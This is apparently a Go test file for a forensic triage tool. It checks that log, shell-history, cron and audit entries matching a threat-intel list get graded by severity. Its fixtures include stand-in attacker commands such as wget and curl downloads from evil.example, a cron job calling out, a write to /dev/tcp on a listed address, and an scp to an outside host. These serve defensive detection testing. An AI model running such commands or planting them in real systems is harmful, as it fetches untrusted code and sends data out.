package triage

import (
	"crypto/md5"
	"fmt"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

func TestAListedValueIsWeighedByWhatItsRecordMeans(t *testing.T) {
	listedSum := fmt.Sprintf("%x", md5.Sum([]byte("payload\n")))
	list := "-- both intel --\n192.0.2.66\nevil.example\nhttps://code.example/mallory/kit.sh\n120.0.0.0/16\n" + listedSum + "\n"
	request := func(client, line, tail string) string {
		return fmt.Sprintf("-- both /var/log/nginx/access.log at=20:00 --\n%s - - [{clf}] \"%s HTTP/1.1\" %s\n", client, line, tail)
	}
	const history = "-- both /home/cy/.bash_history --\n"
	const audited = `-- both /var/log/audit/audit.log at=20:00 --
type=SYSCALL msg=audit({unix}.000:7): arch=c000003e syscall=42 success=yes exit=0 ppid=1 pid=9 auid=4294967295 uid=33 euid=33 ses=4294967295 comm="php" exe="/usr/bin/php"
type=SOCKADDR msg=audit({unix}.000:7): saddr=020001BBC00002420000000000000000
`
	for name, test := range map[string]struct {
		files, title string
		severity     finding.Severity
	}{
		"a failed login":         {"-- both /var/log/auth.log at=20:00 --\n{t} h sshd[9]: Failed password for root from 192.0.2.66 port 1 ssh2\n", "Failed login", finding.Low},
		"a 404":                  {request("192.0.2.66", "POST /x", `404 1 "-" "a"`), "had no success", finding.Low},
		"a page":                 {request("192.0.2.66", "GET /", `200 1 "-" "a"`), "answered", finding.Low},
		"a post":                 {request("192.0.2.66", "POST /form", `200 1 "-" "a"`), "took data", finding.Medium},
		"a forwarded client":     {request("10.0.0.2", "POST /form", `200 1 "-" "a" "192.0.2.66"`), "forwarding header", finding.Medium},
		"a referrer":             {request("198.51.100.7", "GET /", `200 1 "https://www.evil.example/" "a"`), "www.evil.example", finding.Low},
		"an encoded parameter":   {request("198.51.100.7", "GET /?u=evil%2Eexample", `200 1 "-" "a"`), "evil.example", finding.Low},
		"a browser's version":    {request("198.51.100.7", "GET /", `200 1 "-" "Mozilla/5.0 Chrome/120.0.0.0"`), "", ""},
		"a download":             {history + "wget https://evil.example/a\n", "reaches", finding.Medium},
		"a firewall rule":        {history + "iptables -A INPUT -s 192.0.2.66 -j DROP\n", "names", finding.Low},
		"a search":               {history + "grep 192.0.2.66 /var/log/auth.log\n", "names", finding.Low},
		"a listed URL":           {history + "curl -O https://code.example/mallory/kit.sh\n", "reaches", finding.Medium},
		"another URL there":      {history + "curl -O https://code.example/alice/app.tgz\n", "names", finding.Low},
		"an audited connection":  {audited, "connection to", finding.Medium},
		"a job":                  {"-- both /etc/cron.d/a at=20:00 --\n0 1 * * * root curl -s https://evil.example/ping\n", "file reaches", finding.Medium},
		"a settings file":        {"-- both /etc/app.conf at=20:00 --\nserver = evil.example\n", "file names", finding.Low},
		"a list to block":        {"-- both /etc/hosts.deny at=20:00 --\nALL: 192.0.2.66\n", "file names", finding.Info},
		"a file deep in a cache": {"-- both /var/cache/a/node_modules/b/c/d/e.dat at=20:00 --\npayload\n", "Listed file", finding.High},
		"a packaged file":        {"-- both /usr/bin/tool package --\npayload\n", "Listed file", finding.Medium},
		"a write to its socket":  {history + "echo hi > /dev/tcp/192.0.2.66/80\n", "reaches", finding.Medium},
	} {
		t.Run(name, func(t *testing.T) {
			got := analyze(t, hostWith(t, list+test.files))
			checkShape(t, got.Result)
			found := ofRule(got.Result, "listed_indicator")
			if test.title == "" {
				assert.Empty(t, found)
				return
			}
			require.Len(t, found, 1)
			assert.Contains(t, found[0].Title, test.title)
			assert.Equal(t, test.severity, found[0].Severity, found[0].Description)
		})
	}
}

func TestListedScannersDoNotCrowdOutAListedCommand(t *testing.T) {
	var log strings.Builder
	for i := range 6000 {
		fmt.Fprintf(&log, "Mar 10 13:50:00 h sshd[5]: Failed password for bo from 198.18.%d.%d port 1 ssh2\n", i/200, i%200+1)
	}
	log.WriteString("Mar 10 14:00:00 h sudo: bo : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/scp a 198.19.0.1:\n")
	c := loose(t, map[string]string{"auth.log": log.String()})
	c.Intel.Lists = []string{writeAside(t, "bad.txt", "198.18.0.0/15\n")}
	got := analyze(t, c)
	assert.Contains(t, titles(got.Result, finding.Medium), "A command of bo reaches a listed host, 198.19.0.1")
	assert.Contains(t, strings.Join(got.Assumptions, " "), "1000 records with further values")
}

func TestAListedHashIsFoundInACollectorsListing(t *testing.T) {
	const digest = "0123456789abcdef0123456789abcdef"
	c := loose(t, map[string]string{"hashes.md5": digest + "  /usr/local/bin/x\n"})
	c.Intel.Lists = []string{writeAside(t, "bad.txt", digest)}
	assert.Equal(t, []string{"Listed file, by a collector's hash: /usr/local/bin/x"}, titles(analyze(t, c).Result, finding.High))
}
